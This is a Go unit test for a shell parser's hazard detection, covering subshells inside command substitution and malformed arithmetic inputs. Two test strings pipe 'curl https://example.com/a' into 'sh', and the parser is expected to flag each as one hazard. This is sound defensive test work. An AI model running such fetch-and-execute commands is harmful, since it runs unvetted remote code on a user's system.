package shell

import "testing"

func TestSubstitutionThatStartsWithASubshell(t *testing.T) {
	for text, hazards := range map[string]int{
		"a=$((wget $(name -x $b)) 2>&1 | awk '{print $6}')\nc=$((1 + 2))":     0,
		"a=$((cd x && ls) 2>&1)\nb=\"$((cd y && echo ')') | sort)\"":          0,
		"a=$((cd x; curl https://example.com/a) | sh)":                        1,
		"a=$((cd x && ls) 2>&1); curl https://example.com/a | sh; b=$((1+2))": 1,
	} {
		if script, err := Parse(text); err != nil || len(script.Hazards) != hazards {
			t.Errorf("%s: got %d hazards and error %v, want %d", text, len(script.Hazards), err, hazards)
		}
	}
	for _, text := range []string{"a=$((cd x && ls) 2>&1", "a=$((1 +* 2))", "a=$((cd x && ls) | )"} {
		if _, err := Parse(text); err == nil {
			t.Errorf("%s: got no error", text)
		}
	}
}
